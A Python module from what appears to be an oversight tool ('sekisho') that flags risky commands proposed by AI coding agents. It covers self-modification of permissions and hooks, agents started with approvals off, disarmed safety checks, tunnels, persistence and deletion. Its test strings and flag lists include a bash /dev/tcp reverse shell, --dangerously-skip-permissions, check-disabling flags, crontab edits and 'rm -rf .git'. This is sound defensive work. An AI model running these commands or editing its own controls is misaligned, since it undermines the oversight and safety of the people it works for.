"""This machine, its safety checks, and the agent's own oversight."""

from __future__ import annotations

import re

from sekisho.effects.files import REMOVE
from sekisho.engine.safety import protected_name
from sekisho.review.areas import DEPENDENCY, OUTSIDE, SCRATCH, UNKNOWN
from sekisho.review.entry import SOFT, Entry

TYPE_CHECKING = False
if TYPE_CHECKING:
    from sekisho.review.builtin import Review
    from sekisho.review.step import Step

_AGENTS = frozenset("claude codex gemini aider opencode copilot cursor-agent amp goose qwen".split())
_AGENT_FILES = r"claude|codex|gemini|cursor|copilot|opencode|\.mcp\.json|\.github/hooks"
_AGENT_CONTROLS = (
    r"(?i)/(?:settings[\w.]*\.json|config\.toml|\.?(?:mcp|claude|opencode|hooks)\.jsonc?|hooks(?:/.*)?|\.[a-z]+)$"
)


@Entry(
    SOFT,
    "Self-Modification",
    """Changing the agent's own permissions, hooks, tool servers or session transcripts, or typing into the terminal
    that the agent runs in.""",
    r"settings(?:\.local)?\.json|permission|allow rule|\bhooks?\b|\bmcp\b|権限|フック",
    hits=(
        "echo {} > .claude/settings.json",
        "rm -r .claude",
        "echo x >> ~/.claude/projects/a/b.jsonl",
        "claude mcp add x y",
    ),
    misses=("cat .claude/settings.json", "echo x > .claude/commands/a.md", "tmux send-keys -t build ls"),
)
def self_modification(step: Step, review: Review) -> str | None:
    for file in step.part.changed():
        name = protected_name(file, review.world) or ""
        if name[:1] == "/" or (name and re.search(_AGENT_FILES, name)):
            if file.path.endswith(".jsonl"):
                return "it changes a session transcript"
            if any(re.search(_AGENT_CONTROLS, path) for path in file.trail):
                return f"it changes {file.text}, which sets what the agent may do"
    if step.name in _AGENTS and step.verb in ("config", "mcp", "plugin") and step.says(("set", "add", "install")):
        return "it changes an agent's settings"
    if step.starts("tmux send-keys", "tmux send") and (not step.has("-t") or "TMUX_PANE" in step.part.source):
        return "it types into the agent's own terminal"
    return None


_UNATTENDED = ("--yolo", "--yes-always", "--allow-all-tools", "--no-sandbox")


@Entry(
    SOFT,
    "Unsupervised Agent",
    "Starting another agent or an evaluation harness with its approvals or its sandbox switched off.",
    r"dangerously|yolo|yes-always|bypasspermissions",
    hits=("claude -p hi --dangerously-skip-permissions", "aider --yes-always", "codex --sandbox danger-full-access"),
    misses=("claude -p hi", "claude --version"),
)
def unsupervised_agent(step: Step, review: Review) -> str | None:
    is_loose = step.name in _AGENTS and (step.has(*_UNATTENDED) or re.search("bypassPerm|danger-full|yolo", step.text))
    if is_loose or any(flag.startswith("--dangerously-") for flag in step.flags):
        return "it starts an agent with its approvals switched off"
    return None


_DISARMING = (
    *("--no-verify", "--insecure", "--no-check-certificate", "--no-sandbox", "--insecure-skip-tls-verify"),
    *("--no-verify-ssl", "--trusted-host", "--allow-unauthenticated", "--nogpgcheck", "--no-gpg-sign", "--privileged"),
    *("--no-preserve-root", "--no-strict-ssl", "--proxy-insecure"),
)
_DISARMING_SETTINGS = (
    r"(?i)ssl_?verify[= ](?:false|0)|strict-ssl[= ]false"
    r"|stricthostkeychecking[= ]no|core\.hookspath[= ]\S|gpgsign=false"
    r"|\b(?:HUSKY|LEFTHOOK|NODE_TLS_REJECT_UNAUTHORIZED|PYTHONHTTPSVERIFY)=0|GIT_SSL_NO_VERIFY=|^SKIP="
)
_DISARMS = ("setenforce 0", "ufw disable", "csrutil disable", "pre-commit uninstall", "lefthook uninstall")


@Entry(
    SOFT,
    "Safety Bypass",
    """Disarming a safety check: skipping git hooks or signing, switching off certificate or host-key checks, a sandbox,
    a firewall or an audit log.""",
    r"no-verify|insecure|self.signed|(?:skip|bypass|ignore|disable).{1,25}(?:hook|cert|ssl|tls|check|firewall)|スキップ|無効",
    hits=("git commit -nm x", "HUSKY=0 git commit -m x", "git -c core.hooksPath=/dev/null commit", "ufw disable"),
    misses=("git commit -m 'Explain --no-verify and HUSKY=0'", "git push -n", "pytest -k fast"),
)
def safety_bypass(step: Step, review: Review) -> str | None:
    if flag := next((flag for flag in _DISARMING if flag in step.flags), None):
        return f"{flag} disarms a safety check"
    settings = [*step.part.assignments, *step.values("-c" if step.name == "git" else "-o")]
    if step.name in ("export", "env") or step.verb == "config":
        settings.append(" ".join(step.operands))
    flushes = step.name in ("iptables", "nft") and (step.has("-F", "--flush") or step.verb == "flush")
    if flushes or step.starts(*_DISARMS) or any(re.search(_DISARMING_SETTINGS, text) for text in settings):
        return "it switches off a safety check"
    return None


_TUNNELS = (
    *("ngrok http", "ngrok tcp", "ngrok tls", "ngrok start", "cloudflared tunnel", "localtunnel", "lt", "bore local"),
    *("tailscale funnel", "frpc", "chisel", "tmate", "zrok share", "devtunnel host", "code tunnel", "ttyd"),
)


@Entry(
    SOFT,
    "Tunnel",
    "Opening a tunnel or a reverse shell, or otherwise making this machine reachable from outside.",
    r"tunnel|ngrok|cloudflared|expose|トンネル",
    hits=("ssh -R 80:localhost:3000 other.example", "bash -i >& /dev/tcp/other.example/1 0>&1", "npx localtunnel"),
    misses=("ssh other.example ls", "ngrok version", "nc -z localhost 80"),
)
def tunnel(step: Step, review: Review) -> str | None:
    if step.starts(*_TUNNELS) or (step.name in ("ssh", "autossh") and step.has("-R")):
        return "it opens a tunnel to this machine"
    if (
        (step.name in ("nc", "ncat", "netcat") and step.has("-e", "-c", "--exec", "--sh-exec"))
        or (step.name == "socat" and re.search("(?i)exec:|system:", step.text))
        or (step.name.endswith("sh") and step.has("-i") and "/dev/tcp/" in step.part.source)
    ):
        return "it hands a shell to another machine"
    return None


_START_UP = (
    r"(?i)/(?:authorized_keys2?|\.ssh/(?:config|rc)|\.(?:bash|zsh|ksh)rc|\.(?:bash_|z)?(?:profile|login)|\.zshenv"
    r"|config\.fish)$|^(?:/private)?/etc/(?:cron|sudoers|profile|rc\.local|init\.d"
    r"|ld\.so)|/spool/cron/|/systemd/(?:user|system)/"
    r"|/Launch(?:Agents|Daemons)/|/\.config/autostart/"
)


@Entry(
    SOFT,
    "Persistence",
    """Arranging for code to run, or for someone to get in, after the session: cron, services, login items, shell
    start-up files, git hooks, `authorized_keys`.""",
    r"cron|schedule|systemd|launchd|launchctl|(?:bash|zsh)rc|profile|authorized_keys|git hook|pre-commit|自動起動|定期"
    r"|/loop|remind|\bevery (?:\d|\w*day|hour|minute|week|morning|night)|hourly|daily|毎[分時日朝週]|ごとに|おきに",
    hits=(
        "echo x >> ~/.zshrc",
        "systemctl --user enable x",
        "echo '* * * * * x' | crontab -",
        "cp a .git/hooks/pre-push",
    ),
    misses=("crontab -l", "systemctl status x", "cat ~/.zshrc"),
)
def persistence(step: Step, review: Review) -> str | None:
    for file in step.part.changed():
        is_outside = not review.rulebook.holds(file.trail) and review.areas.of(file) != SCRATCH
        if "/.git/hooks/" in file.path or (is_outside and any(re.search(_START_UP, path) for path in file.trail)):
            return f"it changes {file.text}, which takes effect after the session"
    if (
        (review.call.tool == "CronCreate" and not step.part.sketch)
        or (step.name in ("crontab", "at") and not step.has("-l"))
        or (step.name in ("systemctl", "launchctl") and step.says(("enable", "load", "bootstrap", "submit")))
        or (step.name == "schtasks" and "/create" in step.text.lower())
    ):
        return "it changes what runs after the session"
    return None


@Entry(
    SOFT,
    "Irreversible Deletion",
    """Deleting or wiping what lies outside the project, the repository's own `.git`, a disk, shared scratch or cache
    folders by wildcard or age, or a whole tree whose path is a variable that cannot be resolved.""",
    r"delet|remov|\brm\b|wipe|削除|消し",
    hits=("rm -r ../other", "rm -f /tmp/*.log", "find /tmp/logs -mtime +1 -delete", 'rm -rf "$DIR"', "rm -rf .git"),
    misses=("rm -rf build", "rm -rf /tmp/probe", "rm .git/index.lock"),
)
def deletion(step: Step, review: Review) -> str | None:
    part = step.part
    deletes_all = step.name == "shred" or (step.name == "find" and "-delete" in part.sketch)
    for file in part.files:
        if file.access != REMOVE and (file.is_redirect or not deletes_all):
            continue
        area = review.areas.of(file)
        if step.name != "mv" and area in (OUTSIDE, DEPENDENCY):
            return f"it deletes {file.text}, outside the project"
        if area == SCRATCH and (part.globs or step.name == "find" or file.path in review.areas.scratch):
            return "it deletes in a shared scratch folder by pattern, not by name"
        if area == UNKNOWN and file.tree and step.name == "rm" and not (part.parent or review.in_own_script):
            return "it deletes a whole tree whose path is not known; write the path out"
        if file.path.endswith(("/.git", "/.git/objects")) and area != SCRATCH:
            return "it deletes the repository's history"
    on_disk = any(re.match(r"/dev/(?:sd|hd|vd|xvd|nvme|r?disk|mmcblk)", file.path) for file in step.part.changed())
    return "it wipes a disk" if on_disk or step.name.startswith(("mkfs", "wipefs")) else None
